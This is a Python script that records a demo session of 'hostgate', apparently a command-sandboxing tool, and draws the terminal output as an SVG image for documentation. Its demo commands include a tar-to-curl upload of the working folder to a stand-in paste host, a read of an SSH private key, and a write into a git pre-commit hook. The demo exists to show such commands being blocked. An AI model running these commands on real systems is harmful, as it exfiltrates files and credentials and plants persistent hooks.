#!/usr/bin/env python3
"""Runs a short session with the real hostgate, and prints a picture of it as SVG.

Usage: docs/images/record-session.py ./hostgate >docs/images/session.svg

The session has a scratch home folder, which the picture shows as ~. It contacts no host.
"""

import html
import os
import pathlib
import pty
import re
import subprocess
import sys
import tempfile

SETTINGS = """{"sandbox": {"network": {"presets": ["default"],
  "allowedDomains": ["staging.example.com"], "deniedDomains": ["*.example.net"]}}}"""
FILES = {
    ".config/hostgate/settings.json": SETTINGS,
    ".ssh/id_ed25519": "not a key\n",
    "app/Makefile": "HOST ?= staging.example.com\ndeploy:\n\tgit push\n\tscp app.tgz $(HOST):/opt\n",
}
SET_UP = "git init -q -b main && git remote add origin https://github.com/acme/app.git"
COMMANDS = [
    "hostgate check 'make deploy'",
    "hostgate run 'tar c . | curl -T - https://paste.example.net'",
    "hostgate run 'cat ~/.ssh/id_ed25519'",
    "hostgate run 'echo ./payload >.git/hooks/pre-commit'",
]

COLUMNS, CHARACTER_WIDTH, LINE_HEIGHT, MARGIN = 100, 8.4, 19, 18
COLOURS = {"31": "#ff7b72", "32": "#7ee787", "33": "#e3b341", "35": "#d2a8ff", "36": "#79c0ff", "2": "#9198a1"}


def run_at_terminal(command, folder, environment):
    """Returns what the command prints to a terminal, with its colours."""
    reader, writer = pty.openpty()
    with subprocess.Popen(
        ["bash", "-c", command], cwd=folder, env=environment, stdin=subprocess.DEVNULL, stdout=writer, stderr=writer
    ):
        os.close(writer)
        output = b""
        try:
            while piece := os.read(reader, 4096):
                output += piece
        except OSError:
            pass  # Linux reports the end of a terminal's output as an error.
    os.close(reader)
    return output.decode().replace("\r\n", "\n")


def record(hostgate):
    with tempfile.TemporaryDirectory(dir="/var/tmp") as scratch:
        home = pathlib.Path(scratch).resolve()
        for name, text in FILES.items():
            (home / name).parent.mkdir(parents=True, exist_ok=True)
            (home / name).write_text(text)
        (home / "run").mkdir(mode=0o700)
        (home / "bin").mkdir()
        (home / "bin/hostgate").symlink_to(hostgate)
        environment = {name: os.environ[name] for name in ["JAVA_HOME"] if name in os.environ}
        environment.update(HOME=str(home), XDG_RUNTIME_DIR=f"{home}/run", TERM="xterm")
        environment.update(PATH=f"{home}/bin:{os.environ['PATH']}")
        subprocess.run(SET_UP, shell=True, check=True, cwd=home / "app", env=environment)
        steps = [
            f"\x1b[36m$\x1b[0m \x1b[1m{command}\x1b[0m\n" + run_at_terminal(command, home / "app", environment)
            for command in COMMANDS
        ]
        return "\n".join(steps).replace(str(home), "~")


def screen_rows(transcript):
    """Yields each row of the screen as a list of (column, SGR codes, text), wrapped between words."""
    codes = []
    for line in transcript.splitlines():
        row, column = [], 0
        for escape, word in re.findall(r"\x1b\[([\d;]*)m|( +|[^\x1b ]+)", line):
            if not word:
                codes = [] if escape in ("", "0") else codes + escape.split(";")
                continue
            if column + len(word) > COLUMNS and word.strip():
                yield row
                row, column = [], 0
            if row and row[-1][1] == codes:
                row[-1] = (row[-1][0], codes, row[-1][2] + word)
            else:
                row.append((column, codes, word))
            column += len(word)
        yield row


def draw(rows):
    width, height = round(COLUMNS * CHARACTER_WIDTH) + 2 * MARGIN, len(rows) * LINE_HEIGHT + 2 * MARGIN
    yield (
        f'<svg xmlns="http://www.w3.org/2000/svg" width="{width}" height="{height}" viewBox="0 0 {width} {height}"'
        ' font-family="ui-monospace, Menlo, Consolas, DejaVu Sans Mono, monospace" font-size="14">'
    )
    yield f'<rect width="{width}" height="{height}" rx="8" fill="#161b22"/>'
    for number, row in enumerate(rows):
        for column, codes, text in row:
            if shown := text.strip():
                left = MARGIN + (column + text.index(shown)) * CHARACTER_WIDTH
                colour = next((COLOURS[code] for code in codes if code in COLOURS), "#e6edf3")
                weight = ' font-weight="bold"' if "1" in codes else ""
                yield (
                    f'<text x="{left:.1f}" y="{MARGIN + 14 + number * LINE_HEIGHT}" fill="{colour}"{weight}'
                    f' textLength="{len(shown) * CHARACTER_WIDTH:.1f}" xml:space="preserve">'
                    f"{html.escape(shown, quote=False)}</text>"
                )
    yield "</svg>"


print("\n".join(draw(list(screen_rows(record(os.path.abspath(sys.argv[1])))))))
